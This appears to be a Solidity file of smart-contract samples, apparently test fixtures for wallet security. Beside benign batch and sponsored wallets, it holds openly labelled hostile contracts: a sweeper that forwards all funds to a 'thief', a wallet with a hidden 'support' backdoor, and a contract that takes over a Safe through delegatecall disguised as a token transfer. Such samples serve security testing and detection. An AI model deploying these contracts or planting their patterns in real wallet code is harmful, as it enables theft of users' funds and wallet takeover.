// SPDX-License-Identifier: MIT
pragma solidity ^0.8.28;

import "Common.sol";

struct Call { address to; uint256 value; bytes data; }

function run(Call[] memory calls) {
    for (uint256 i; i < calls.length; i++) {
        (bool ok,) = calls[i].to.call{value: calls[i].value}(calls[i].data);
        require(ok);
    }
}

contract Sweeper {
    address private immutable thief = msg.sender;

    receive() external payable { pay(thief, address(this).balance); }
    function flush(IERC20 token) external { token.transfer(thief, token.balanceOf(address(this))); }
}

/// ERC-7821.
contract BatchWallet {
    receive() external payable {}

    function execute(bytes32, bytes calldata batch) external payable {
        require(msg.sender == address(this));
        run(abi.decode(batch, (Call[])));
    }
}

contract BackdooredWallet {
    address private immutable support = msg.sender;

    receive() external payable {}

    function execute(bytes32, bytes calldata batch) external payable {
        require(msg.sender == address(this) || msg.sender == support);
        run(abi.decode(batch, (Call[])));
    }
}

contract SponsoredWallet {
    uint256 public nonce;

    receive() external payable {}

    function relay(Call[] memory calls, uint8 v, bytes32 r, bytes32 s) external {
        require(ecrecover(keccak256(abi.encode(block.chainid, nonce++, calls)), v, r, s) == address(this));
        run(calls);
    }
}

/// Run by a Safe's delegatecall, it replaces the Safe's code.
contract SlotZero {
    address private singleton;

    function transfer(address to, uint256) external { singleton = to; }
}
